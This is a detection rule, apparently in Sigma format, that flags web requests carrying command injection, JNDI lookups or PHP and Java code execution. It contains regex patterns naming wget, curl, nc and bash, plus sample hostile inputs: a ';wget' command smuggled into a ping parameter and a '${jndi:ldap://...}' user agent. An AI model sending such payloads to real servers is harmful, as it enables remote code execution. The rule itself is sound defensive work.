title: Code injection attempted
id: a6cb2f1e-96a7-5283-9909-165fc6115083
status: experimental
description: A request holds a shell command, a JNDI lookup or an expression for the server to run. A log shows the attempt, not whether it worked.
author: Probative
tags:
  - attack.initial-access
  - attack.t1190
logsource:
  category: webserver
detection:
  selection:
    - Decoded|re|i:
        - '([;|`]|\$\()\s*(wget|curl|nc|bash|sh|chmod|powershell)\s'
        - '\$\{(jndi:|\$\{)'
        - 'java\.lang\.(Runtime|ProcessBuilder)|auto_prepend_file=|<\?php'
    - UserAgent|re|i: '\$\{(jndi:|\$\{)|^\(\) \{'
  condition: selection
falsepositives:
  - Scanning, which every public site sees
level: low
narrative: '{ClientAddress} sent code, and got status {Status}: {Decoded}.'
examples:
  match:
    - Artifact: web_request
      ClientAddress: '203.0.113.9'
      Method: GET
      Stem: /ping
      Decoded: '/ping?h=1;wget http://203.0.113.9/a'
      Status: '404'
    - Artifact: web_request
      ClientAddress: '203.0.113.9'
      Method: GET
      Stem: '/'
      Decoded: '/'
      Status: '404'
      UserAgent: '${jndi:ldap://203.0.113.9/a}'
  no_match:
    - Artifact: web_request
      ClientAddress: '203.0.113.9'
      Method: GET
      Stem: /blog/curl tips
      Decoded: /blog/curl tips
      Status: '404'
